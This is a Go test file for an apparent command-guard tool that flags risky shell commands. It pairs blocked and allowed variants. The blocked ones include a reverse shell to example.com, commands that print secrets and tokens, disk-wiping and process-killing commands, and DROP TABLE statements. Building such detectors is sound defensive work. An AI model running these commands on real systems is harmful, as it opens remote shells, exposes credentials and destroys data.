package presets

import (
	"slices"
	"strings"
	"testing"

	"github.com/hookrail/hookrail/internal/lang/query"
	"github.com/hookrail/hookrail/internal/testkit/testworld"
	"github.com/hookrail/hookrail/pkg/detector"
)

// Each command that passes differs in one way from one that is stopped.
func TestEdgesOfRules(t *testing.T) {
	ctx, world := newWorld(t)
	const value = "=k9Qzk9Qzk9Qz\n"
	err := testworld.WriteFiles(world.Project, ".env", "API_KEY"+value+"#OLD_TOKEN"+value+"DB_PASSWORD=\nPORT"+value,
		"whole.yml", "env_file: .env", "braces.yml", "a: ${API_KEY}", "bare.yml", "a: $API_KEY", "plain.yml", "a: $PORT $DB_PASSWORD $#OLD_TOKEN")
	if err != nil {
		t.Fatal(err)
	}
	const url = " https://example.com/a"
	for prefix, commands := range map[string]struct{ stops, passes []string }{
		"containers.": {
			[]string{"docker rm -f $(docker ps -q)"},
			[]string{
				"docker rm -f $(docker ps)", "docker rm -f $(docker ps -q --filter name=a)", "docker rmi $(docker images -q shop)", "docker rm -f $(docker compose ps -q)",
				"docker rm -f $(docker-compose ps -q)", "docker rm -f $(docker build --quiet)", "docker rm -f $(head --quiet)",
			},
		},
		"gh.": {
			[]string{"curl -d private=false https://example.com/repos/a/b", "gh api -X POST repos/a/b/transfer",
				"gh api repos/a/b/git/refs/heads/c -F force=true", "gh api repos/a/b -F archived=true"},
			[]string{
				"curl -G -d private=false https://example.com/repos/a/b", "curl -d private=false http://localhost/repos/a/b",
				"gh api repos/a/b/transfer", "gh api -X POST repos/a/b/forks", "gh api -X POST repos/a/b/transfer/c", "gh api repos/a/b/git/refs/heads/c -F force=false",
				"gh api repos/a/b/c -F force=true", "gh api repos/a/b -F archived=false", "gh api repos/a/b/c -F archived=true",
			},
		},
		"network.print-credential": {
			[]string{
				"kubectl get secret a -o json", "vault read sys/raw/a", "gh auth token | cut -c1-40", "gh auth token | cut -c5",
				"gh auth status -t", "git credential fill", "kubectl config view --raw", "op item list --reveal", "tool --show-secrets", "sops -d a", "tool auth token",
				"git config github.token", "terraform output db_password", "launchctl getenv API_TOKEN", "npm config get _authToken", "tool env get API_TOKEN",
				"docker compose -f whole.yml config", "docker compose -f braces.yml config", "docker compose -f bare.yml config",
			},
			[]string{
				"vault read sys/health", "gh auth token | cut -c1-4", "gh auth token | head -c 4",
				"gh auth status", "gh auth token --help", "echo --show-secrets", "tool kv get", "sops -d -i a", "tool --reveal",
				"git config --unset github.token", "tool config api_token", "tool output db_password", "npm config delete _authToken", "tool cache get API_TOKEN",
				"docker compose -f plain.yml config", "docker compose -f whole.yml config -q",
			},
		},
		"services.": {
			[]string{
				"curl -X DELETE" + url, "curl -X POST" + url + "/delete", "curl -d a -H 'X-HTTP-Method-Override: DELETE'" + url, "curl -d _method=DELETE" + url,
				"curl -d '<delete>a'" + url, "curl -d 'query=mutation { deleteUser(a) }'" + url, "curl -d 'DROP TABLE a'" + url,
				"tool app delete a", "tool app:delete a", "tool delete --force", "tool table drop a",
			},
			[]string{
				"curl -G -d a" + url + "/delete", "curl" + url + "/delete", "curl -d a" + url, "curl -d 'DELETE FROM a WHERE b'" + url, "curl -d 'please DROP TABLE a'" + url,
				"tool app delete", "tool delete a", "tool app remove a", "tool app delete-all a", "tool a b c d delete e", "tool --mode delete a --force",
				"tool app delete a -n",
			},
		},
		"system.": {
			[]string{
				"fdisk /dev/sda", "sgdisk -d 1 /dev/sda", "sgdisk -p -Z /dev/sda", "sgdisk -Z /dev/sda", "parted /dev/sda", "parted /dev/sda print rm 1", "wipefs -a /dev/sda",
				"killall5", "pkill .", "pkill -u me", "pkill systemd", "chmod -R 000 app", "chmod -R 755 ~/.ssh", "chmod 700 /usr",
			},
			[]string{
				"fdisk -l /dev/sda", "sgdisk -p /dev/sda", "parted -l /dev/sda", "parted /dev/sda print", "wipefs /dev/sda",
				"pkill -u me node", "pkill -u me -t pts/1", "pkill -x", "chmod -R 755 app", "chmod -R 000 missing", "chmod 700 ~", "chmod -R 000 /dev/shm/a", "ssh a chmod -R 000 app",
			},
		},
		"ansible.": {
			[]string{"ansible all -a 'touch a'"},
			[]string{"ansible all -a uptime", "ansible all -a 'tool status'", "ansible all -a 'sudo ls'"},
		},
		"terraform.unreviewed-apply": {[]string{"terraform apply -auto-approve a.plan"}, []string{"terraform apply a.plan"}},
		"network.remote-shell":       {[]string{"bash -i >& /dev/tcp/example.com/1"}, []string{"bash -i", "cat -i > /dev/tcp/example.com/1"}},
		"system.kill-everything": {
			[]string{"kill $(ps ax -o pid)", "kill $(pgrep -u me)", "kill 1"},
			[]string{"kill $(ps -e -C node)", "kill $(ps u)", "kill $(ps ax$X)", "kill $(pgrep -f node)", "kill $(pgrep)", "kill -s 1 22"},
		},
		"databases.statement": {
			[]string{
				"sqlite3 data/app.sqlite 'DROP TABLE a'", "sqlite3 :memory: 'ATTACH a; DROP TABLE a'", "psql -c 'DROP TABLE a'", "psql a_test -c 'DROP DATABASE a'",
				`psql a_test -c '\c a' -c 'DROP TABLE a'`, "echo 'DROP TABLE a' | sed -n p | cat; psql <<< $X",
			},
			[]string{"sqlite3 -readonly data/app.sqlite 'DROP TABLE a'", "sqlite3 'file:a?mode=memory' 'DROP TABLE a'",
				"sqlite3 :memory: 'DROP TABLE a'", "sqlite3 :memory: \"$X\"", "psql a_test -c 'DROP TABLE a'", "psql -c 'DROP DATABASE a_test'"},
		},
	} {
		for _, command := range slices.Concat(commands.stops, commands.passes) {
			got := ids(judge(ctx, world, command))
			if slices.ContainsFunc(got, func(id string) bool { return strings.HasPrefix(id, prefix) }) != slices.Contains(commands.stops, command) {
				t.Errorf("%s: got %q", command, got)
			}
		}
	}
}

// Just below each limit the statement is found. Just above, the limit is named.
func TestLimitsOnStatements(t *testing.T) {
	ctx, world := newWorld(t)
	const wipe = "DROP TABLE users;"
	for name, test := range map[string]struct {
		limit int
		build func(size int) (command, sql string)
	}{
		"8 MB":    {detector.MaxScript, func(n int) (string, string) { return "psql -f a.sql", wipe + strings.Repeat(" ", n-len(wipe)) }},
		"filters": {maxFilters, func(n int) (string, string) { return "cat a.sql" + strings.Repeat(" | pv", n) + " | psql", wipe }},
		"levels": {query.MaxNesting, func(n int) (string, string) {
			sql := wipe
			for tag := "$a$"; n > 0; n, tag = n-1, "$a"+tag[1:] {
				sql = "DO " + tag + sql + tag
			}
			return "psql -f a.sql", sql
		}},
	} {
		for _, size := range []int{test.limit, test.limit + 1} {
			command, sql := test.build(size)
			if err := testworld.WriteFiles(world.Project, "a.sql", sql); err != nil {
				t.Fatal(err)
			}
			hits := judge(ctx, world, command)
			if len(hits) != 1 || strings.Contains(hits[0].Limit, name) != (size > test.limit) || (hits[0].Match == detector.Yes) == (size > test.limit) {
				t.Errorf("%s at %d: got %+v", name, size, hits)
			}
		}
	}
}
